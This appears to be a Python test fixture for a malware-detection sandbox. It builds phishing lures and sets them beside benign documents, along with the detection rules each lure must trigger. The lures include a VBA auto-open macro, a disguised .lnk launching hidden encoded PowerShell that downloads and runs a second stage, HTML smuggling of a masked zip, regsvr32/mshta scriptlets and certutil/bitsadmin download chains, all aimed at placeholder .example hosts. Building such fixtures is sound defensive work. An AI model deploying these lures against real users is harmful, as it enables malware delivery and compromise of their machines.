"""What people click, ready to submit. The text of each is in tests/samples/desktop.toml."""

import base64
import itertools
import tomllib
from typing import NamedTuple

from blastcell.intake._readers import _script_encoder
from tests.appliance import SAMPLES
from tests.builders import documents as made
from tests.builders.containers import as_zip, by_tool
from tests.builders.mail import mail

TEXTS = tomllib.loads((SAMPLES / "desktop.toml").read_text())
POWERSHELL = r"..\..\..\Windows\System32\WindowsPowerShell\v1.0\powershell.exe"
LAST = b"@echo off\r\ncurl https://last.example/\r\n"
_REQUEST = 'var r = new ActiveXObject("MSXML2.XMLHTTP"); r.open("GET", "https://{}.example/", false); r.send();'
SCRIPTLET = f'<scriptlet><registration><script language="JScript">{_REQUEST}</script></registration></scriptlet>'
_OFFICE = " ".join(
    f'xmlns:{name}="urn:oasis:names:tc:opendocument:xmlns:{name}:1.0"'
    for name in ("office", "text", "script", "table", "drawing", "manifest")
)
_ORIGIN = 'xmlns:xlink="http://www.w3.org/1999/xlink" xmlns:ooo="http://openoffice.org/2004/office"'
_ON_OPENING = """<office:scripts><office:event-listeners><script:event-listener script:language="ooo:script"
xmlns:dom="http://www.w3.org/2001/xml-events" script:event-name="dom:load" xlink:type="simple"
xlink:href="vnd.sun.star.script:Standard.Module1.Main?language=Basic&amp;location=document"/>
</office:event-listeners></office:scripts>"""
_LIBRARY = 'xmlns:library="http://openoffice.org/2000/library"'
_WORD_TYPES = """<Types xmlns="http://schemas.openxmlformats.org/package/2006/content-types">
<Default Extension="rels" ContentType="application/vnd.openxmlformats-package.relationships+xml"/>
<Override PartName="/word/document.xml"
ContentType="application/vnd.openxmlformats-officedocument.wordprocessingml.document.main+xml"/></Types>"""


class Lure(NamedTuple):
    content: bytes
    stages: dict[str, bytes] = {}  # noqa: RUF012 - never changed


def open_document(kind, body, macro=""):
    """One that LibreOffice opens. `kind` is text, spreadsheet or presentation."""
    media_type = f"application/vnd.oasis.opendocument.{kind}"
    content = f"{_ON_OPENING if macro else ''}<office:body><office:{kind}>{body}</office:{kind}></office:body>"
    parts = {
        "content.xml": f'<office:document-content {_OFFICE} {_ORIGIN} office:version="1.2">{content}'
        "</office:document-content>"
    }
    if macro:
        parts |= {
            "Basic/script-lc.xml": f'<library:libraries {_LIBRARY}><library:library library:name="Standard" '
            'library:link="false"/></library:libraries>',
            "Basic/Standard/script-lb.xml": f'<library:library {_LIBRARY} library:name="Standard">'
            '<library:element library:name="Module1"/></library:library>',
            "Basic/Standard/Module1.xml": '<script:module xmlns:script="http://openoffice.org/2000/script" '
            f'script:name="Module1" script:language="StarBasic"><![CDATA[{macro}]]></script:module>',
        }
    listed = {"/": media_type} | dict.fromkeys(parts, "text/xml")
    rows = (f'<manifest:file-entry manifest:full-path="{at}" manifest:media-type="{it}"/>' for at, it in listed.items())
    parts["META-INF/manifest.xml"] = (
        f'<manifest:manifest {_OFFICE} manifest:version="1.2">{"".join(rows)}</manifest:manifest>'
    )
    return as_zip({name: text.encode() for name, text in ({"mimetype": media_type} | parts).items()})


def encoded_command(script):
    return base64.b64encode(made.wide(script)).decode()


def script_encoded(text):
    """For text without line ends, angle brackets or at signs."""
    alphabets = (_script_encoder._ALPHABETS[int(turn)] for turn in itertools.cycle(_script_encoder._ALPHABET_ORDER))
    codes = (
        next(code for code in alphabet if alphabet[code] == one) for one, alphabet in zip(text, alphabets, strict=False)
    )
    return f"#@~^AAAAAA=={''.join(codes)}AAAAAA==^#~@"


def _word_with_a_macro():
    source = 'Sub AutoOpen()\nShell "cmd /c curl https://vba.example/"\nEnd Sub'
    project = "http://schemas.microsoft.com/office/2006/relationships"
    parts = {
        "[Content_Types].xml": _WORD_TYPES.replace(
            "vnd.openxmlformats-officedocument.wordprocessingml.document", "vnd.ms-word.document.macroEnabled"
        ),
        "word/vbaProject.bin": made.compound(made.vba_streams(source)),
        "word/_rels/document.xml.rels": made.relationships(("vbaProject", "vbaProject.bin")).replace(
            made.RELATIONSHIPS, project
        ),
    }
    return made.as_docx(parts=parts)


def _smuggler():
    masked = [byte ^ 90 for byte in as_zip({"run.sh": b"#!/bin/sh\ncurl -s https://smuggled.example/\n"})]
    return TEXTS["smuggler.html"].replace("@MASKED_ZIP@", str(masked)).encode()


def _mail_with_a_shortcut():
    script = "iex (New-Object Net.WebClient).DownloadString('https://lnk.example/second.ps1')"
    shortcut = made.as_lnk(POWERSHELL, f"-nop -w hidden -enc {encoded_command(script)}")
    locked = by_tool("7zz a -tzip -pTq7291 $OUT Invoice.pdf.lnk", {"Invoice.pdf.lnk": shortcut}, ".zip")
    return mail("Your invoice is attached. The password is Tq7291", files={"Invoice.zip": locked})


def _text(name, stages=None):
    return Lure(TEXTS[name].encode(), stages or {})


# Each is made only when it is asked for, since some need a tool.
LURES = {
    "login.html": lambda: _text("login.html"),
    "smuggler.html": lambda: Lure(_smuggler()),
    "smuggler.eml": lambda: Lure(mail("A file for you.", files={"shared.html": _smuggler()})),
    "verify.html": lambda: _text(
        "verify.html", {"https://pasted.example/check.hta": SCRIPTLET.format("last").encode()}
    ),
    "terminal.html": lambda: _text("terminal.html"),
    "picture.svg": lambda: _text("picture.svg"),
    "layers.js": lambda: _text("layers.js", {"https://js.example/next.bat": LAST}),
    "fetch.vbs": lambda: _text("fetch.vbs", {"https://vbs.example/next.bat": LAST}),
    "encoded.jse": lambda: Lure(script_encoded(_REQUEST.format("jse")).encode()),
    "job.wsf": lambda: _text("job.wsf"),
    "notice.hta": lambda: _text("notice.hta"),
    "cradle.ps1": lambda: _text(
        "cradle.ps1",
        {
            "https://ps.example/next.bat": LAST,
            "https://ps.example/second.ps1": b'Start-Process -Wait "$env:TEMP\\next.BAT" -WindowStyle Hidden',
        },
    ),
    "tools.bat": lambda: _text(
        "tools.bat",
        {
            "https://certutil.example/a.b64": base64.encodebytes(LAST),
            "https://regsvr32.example/a.sct": SCRIPTLET.format("scriptlet").encode(),
        },
    ),
    "fetch.exe": lambda: Lure(
        by_tool("mcs -out:$OUT a.cs", {"a.cs": TEXTS["fetch.cs"].encode()}, ".exe"),
        {"https://dotnet.example/next.bat": LAST},
    ),
    "setup.msi": lambda: Lure(by_tool("wixl -o $OUT a.wxs", {"a.wxs": TEXTS["setup.wxs"].encode()}, ".msi")),
    "macro.odt": lambda: Lure(open_document("text", "<text:p>Enable the content</text:p>", TEXTS["macro.bas"])),
    "macro.docm": lambda: Lure(_word_with_a_macro()),
    "invoice.eml": lambda: Lure(
        _mail_with_a_shortcut(), {"https://lnk.example/second.ps1": b"CMD /c curl https://last.example/"}
    ),
}

_CELL = "<table:table><table:table-row><table:table-cell><text:p>Budget</text:p></table:table-cell></table:table-row>"
_SAVED_PAGE = (
    "From: <Saved by Blink>\r\nSubject: Menu\r\nMIME-Version: 1.0\r\nContent-Type: multipart/related; "
    'type="text/html"; boundary="B"\r\n\r\n--B\r\nContent-Type: text/html\r\nContent-Location: file:///menu.html\r\n\r\n'
    "<h1>Menu of the week</h1><p>Soup on Monday</p>\r\n--B--\r\n"
)
ORDINARY = {
    "minutes.html": b"<!doctype html><title>Minutes</title><h1>Minutes</h1><p>We agreed on <a href=#plan>the plan</a>.",
    "clock.html": b"<!doctype html><p id=now></p><script>setInterval(() => now.innerText = new Date(), 1000)</script>",
    "sums.html": b"<!doctype html><input id=net value=100><button onclick='gross.innerText = net.value * 1.2'>Add tax"
    b"</button><p id=gross></p>",
    "chart.svg": b'<svg xmlns="http://www.w3.org/2000/svg"><rect width="200" height="90" fill="teal"/></svg>',
    "menu.mht": _SAVED_PAGE.encode(),
    "invoice.pdf": made.as_pdf(pages=2),
    "letter.docx": made.as_docx(parts={"[Content_Types].xml": _WORD_TYPES}),
    "letter.rtf": made.as_rtf("Thank you for your order."),
    "notes.odt": open_document("text", "<text:p>Notes of the day</text:p>"),
    "budget.ods": open_document("spreadsheet", f"{_CELL}</table:table>"),
}

# For each lure: the hosts that its run, or those of its members, must ask something of, and the rules that must fire.
EXPECTED = {
    "login.html": ("collect", "password_leaves_a_file"),
    "smuggler.html": ("smuggled", "page_saves_what_it_built"),
    "smuggler.eml": ("smuggled", "page_saves_what_it_built"),
    "verify.html": ("pasted last", "command_for_the_run_box windows_mshta_runs_remote_code"),
    "terminal.html": ("terminal", "command_for_a_terminal page_calls_a_windows_handler"),
    "picture.svg": ("svg", "file_goes_to_the_web"),
    "layers.js": ("js last", "windows_script_in_many_layers windows_script_host_downloads"),
    "fetch.vbs": ("vbs last", "windows_script_host_downloads"),
    "encoded.jse": ("jse", "windows_script_host_downloads"),
    "job.wsf": ("wsf", "windows_script_host_downloads"),
    "notice.hta": ("hta", "windows_script_host_starts_a_shell"),
    "cradle.ps1": ("ps last", "windows_powershell_downloads windows_powershell_runs_what_it_fetches"),
    "tools.bat": (
        "certutil last bitsadmin regsvr32 scriptlet rundll32 schtasks msiexec",
        "windows_certutil_downloads windows_certutil_decodes windows_bitsadmin_downloads windows_scheduled_task "
        "windows_regsvr32_runs_a_scriptlet windows_rundll32_runs_a_script windows_msiexec_installs_from_the_web",
    ),
    "fetch.exe": ("dotnet last", "downloads_file"),
    "setup.msi": ("msi", "web_request"),
    "macro.odt": ("macro", "document_starts_a_program document_writes_a_file"),
    "macro.docm": ("vba", "document_starts_a_program"),
    "invoice.eml": (
        "lnk last",
        "windows_shortcut_starts_an_interpreter windows_encoded_powershell windows_powershell_hidden",
    ),
}
RECORDED = ("login.html", "macro.odt", "cradle.ps1", "layers.js", "sums.html", "letter.docx", "invoice.pdf")
